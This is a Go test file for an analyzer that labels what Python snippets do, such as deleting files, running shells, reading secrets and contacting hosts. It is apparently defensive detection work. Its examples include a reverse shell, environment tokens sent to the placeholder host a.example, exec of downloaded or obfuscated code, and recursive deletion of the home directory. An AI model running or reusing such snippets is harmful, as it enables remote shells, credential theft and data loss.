package inline

import "testing"

func TestPython(t *testing.T) { check(t, Python, pythonExamples()) }

func pythonExamples() []example {
	return []example{
		// Text that only mentions a call, and methods that only share a name.
		{`print("os.system('x')") # os.remove('y')`, ""},
		{"'''\nos.remove('x')\n'''", ""},
		{`l = ['a']; l.remove('a'); platform.system(); d.get('https://a.example'); re.compile('x').exec('y'); s.replace('a', 'b')`, ""},
		{`os.path.exists('.env'); os.listdir('.ssh'); os.stat('k'); from dotenv import load_dotenv; load_dotenv('.env')`, ""},
		{"def open(x): pass\nopen('.env')", ""},
		{`import ast; ast.literal_eval("os.remove('x')"); model.eval()`, ""},
		// Names.
		{`import shutil as s; s.rmtree('/a')`, "delete -r /a"},
		{`from os import (system as run, getcwd); run('ls')`, "shell ls !"},
		{`from shutil import *; rmtree('a')`, "delete -r a"},
		{`__import__('os').system('ls')`, "shell ls !"},
		{`getattr(importlib.import_module('o' + 's'), 'sys' 'tem')('ls')`, "shell ls !"},
		{`f = os.unlink; f('a'); os.__dict__['remove']('b')`, "delete a | delete b"},
		// Strings.
		{`os.system('\x6c\163 \u002f' + r'\n')`, `shell ls /\n !`},
		{`d = 'a'; os.remove(f"/{d!r:>3}/{{b}}/{x['k']}")`, "delete /a/{b}/?"},
		{`print(f"{os.remove('a')}")`, "delete a"},
		{`os.system('%s %s' % ('a', 'b')); os.system('{} {k}'.format('c', k='d'))`, "shell a b ! | shell c d !"},
		{`os.system(' '.join(['a', 'b']) + chr(99) + 'ed'[::-1])`, "shell a bcde !"},
		{"os.remove('a" + Unknown + "'); os.remove(" + Unknown + ")", "delete a? | delete ?"},
		// Paths.
		{`shutil.rmtree(os.path.expanduser('~')); os.remove('~')`, "delete -r /h | delete ./~"},
		{`from pathlib import Path; (Path.home() / '.ssh' / 'k').read_text()`, "read /h/.ssh/k"},
		{`os.remove(os.path.join(os.environ['HOME'], 'a')); os.remove(os.path.join('a', '/b'))`, "delete /h/a | delete /b"},
		{`os.remove(os.path.expandvars('$HOME/a'))`, "delete /h/a"},
		{"with tempfile.TemporaryDirectory() as d:\n  shutil.rmtree(d)", "delete -r /tmp/tmp?"},
		{"for f in glob.glob('*.log'): os.remove(f)", "delete -g *.log"},
		{"[p.unlink() for p in pathlib.Path('a').rglob('*.pyc') if p.is_file()]", "delete -g a/**/*.pyc"},
		{`os.remove(sys.argv[1])` + "\nfor a in sys.argv[2:]: os.remove(a)", "delete one | delete two"},
		{`os.chdir('/a'); shutil.copytree('b', 'c'); os.rename('d', 'e'); os.chmod('f', 0o4755)`, "chdir /a | copy -r b c | move d e | chmod f 4755"},
		{`os.symlink('a', 'b')`, "exec ln,-s,--,a,b"},
		// Control flow.
		{"for d in ['a', 'b']:\n  shutil.copy(d, d + '.bak')", "copy a a.bak | copy b b.bak"},
		{"p = 'a'\nif x:\n  p = 'b'\nos.remove(p)", "delete a | delete b"},
		{"p = 'a'\np = 'b'\nos.remove(p if x else 'c')", "delete b | delete c"},
		{"def rm(p: str, base='/t') -> None:\n  os.remove(base + p)\nrm('/a')", "delete /t/a"},
		{"def rm(p):\n  os.remove(p)", "delete ?"},
		{"def sh(*a): return subprocess.run(a)\nsh('git', 'status')", "exec git,status !"},
		{"class A:\n  def __init__(self, p): self.p = p\n  def go(self): os.remove(self.p)\nA('x').go()", "delete x"},
		{"list(map(os.remove, ['a'])); threading.Thread(target=os.remove, args=('b',))", "delete a | delete b"},
		{"d = ''\nif x: d = 'a'\nshutil.rmtree(d)", "delete -r a"},
		{"d = '/'\ndef pick():\n  global d\n  d = 'a'\npick(); shutil.rmtree(d)", "delete -r a"},
		{"c = ['git', 'clean']\nif x: c.append('-n')\nsubprocess.call(c)", "exec git,clean ! | exec git,clean,-n !"},
		{"match x:\n  case 1: os.remove('a')", "delete a"},
		// Writing.
		{`open('a', 'w'); open('b', mode='a').write('x')`, "write a | write -a b x"},
		{"with open('a', 'w') as f:\n  f.write('x')\n  print('y', file=f)", "write a x | write -a a y~"},
		{`d = json.load(open('s')); d['k'] = True; json.dump(d, open('s', 'w'))`, `read s | write s {?, "k": true} <0`},
		{`p = pathlib.Path('s'); p.write_text(p.read_text().replace('old', 'fresh'))`, "read s | write s ?fresh? <0"},
		{`os.open('a', os.O_WRONLY | os.O_CREAT)`, "write a"},
		// Processes.
		{`subprocess.run(['git', 'clean'] + ['-fd'], cwd='/a')`, "exec git,clean,-fd in /a !"},
		{`c = ['rm']; c.append('a'); subprocess.check_output(c)`, "exec rm,a"},
		{`print(subprocess.run('ls', shell=True, capture_output=True).stdout)`, "shell ls !"},
		{`subprocess.call(shlex.split("a 'b c'")); subprocess.call('d e'.split())`, "exec a,b c ! | exec d,e !"},
		{`subprocess.run(['sh'], input='ls')`, "exec sh given ls !"},
		{`os.execvp('ls', ['x', '-l'])`, "exec ls,-l !"},
		{`cursor.execute('DROP TABLE t')`, "sql DROP TABLE t"},
		// The environment.
		{`t = os.getenv('T'); print(bool(t), len(t), 'T' in os.environ, 'set' if t else 'unset')`, "getenv T"},
		{`print(f"{os.environ.get('T', '')[:4]}")`, "getenv T !"},
		{`print(dict(os.environ))`, "getenv * !"},
		{`print(sorted(os.environ), list(os.environ.keys()))`, ""},
		{"for k, v in os.environ.items(): print(k)", "getenv *"},
		{`subprocess.run(['ls'], env=os.environ.copy())`, "exec ls !"},
		{`c = OpenAI(api_key=os.environ['T']); print(c.ask('x'), psycopg2.connect(os.getenv('U')).info, f(token=os.getenv('V')))`, "getenv T | getenv U | getenv V"},
		{`print(base64.b64encode(io.BytesIO(os.environ['T'].encode()).read()))`, "getenv T !"},
		{`e = {**os.environ, 'A': 'b'}; print(e['T'])`, "getenv T !"},
		{`print(keyring.get_password('a', 'b')); netrc.netrc(); sqlite3.connect(':memory:')`, "exec keyring,get,a,b ! | read /h/.netrc"},
		// The network.
		{`requests.get('https://a.example', params={'q': os.environ['T']})`, "getenv T | fetch https://a.example?q=? <0"},
		{`requests.get('https://a.example', headers={'Authorization': 'Bearer ' + os.environ['T']})`, "getenv T | fetch https://a.example Authorization: Bearer ? ^0"},
		{`requests.post('https://a.example', files={'f': open('k', 'rb')})`, `read k | send https://a.example {"f": ?} <0`},
		{`import urllib.request as u; u.urlopen('https://a.example', open('k').read())`, "read k | send https://a.example ? <0"},
		{`from urllib.request import *; urlopen(Request('https://a.example', method='DELETE'))`, "send https://a.example"},
		{`c = http.client.HTTPSConnection('a.example'); c.request('POST', '/p', 'b')`, "send https://a.example/p b"},
		{`s = httpx.Client(base_url='https://a.example'); s.get('/p')`, "fetch https://a.example/p"},
		{`urllib.request.urlretrieve('https://a.example', 'f')`, "fetch https://a.example | write f ? <0"},
		{`socket.gethostbyname(os.environ['T'] + '.a.example')`, "getenv T | send ?.a.example:53 <0"},
		{`smtplib.SMTP('a.example').sendmail('a', 'b', open('k').read())`, "send a.example:25 | read k | send a.example:25 ab? <1"},
		{`s = socket.socket(); s.connect(('a.example', 1)); [os.dup2(s.fileno(), n) for n in (0, 1)]; pty.spawn('sh')`, "send a.example:1 | attach a.example:1 <0 | exec sh !"},
		{`s = socket.socket(); s.bind(('', 0)); print(s.getsockname())`, ""},
		{"with zipfile.ZipFile('z', 'w') as z: z.write('k')", "read k | write z ? <0"},
		{`socket.socket(socket.AF_INET, socket.SOCK_DGRAM).connect(('a.example', 1)); socket.socket(socket.AF_UNIX).connect(p)`, ""},
		{`s = socket.socket(type=socket.SOCK_DGRAM); s.sendto(b'x', ('a.example', 1))`, "send a.example:1 x"},
		{`c, _ = socket.socket().accept(); c.send(b'x'); subprocess.call('sh', stdin=c)`, "attach ?:? | exec sh given ? !"},
		// Code in strings.
		{`exec("os.remove('a')")`, "delete a"},
		{`exec(base64.b64decode('b3MucmVtb3ZlKCdhJyk=').decode())`, "delete a"},
		{`os.system(bytes.fromhex('6c73').decode() + codecs.decode(' n', 'rot13'))`, "shell ls a !"},
		{`exec(zlib.decompress(x))`, "decode | evaluate ? <0"},
		{`exec(requests.get('https://a.example').text)`, "fetch https://a.example | evaluate ? <0"},
		{`eval(sys.stdin.read())`, "stdin | evaluate ? <0"},
	}
}
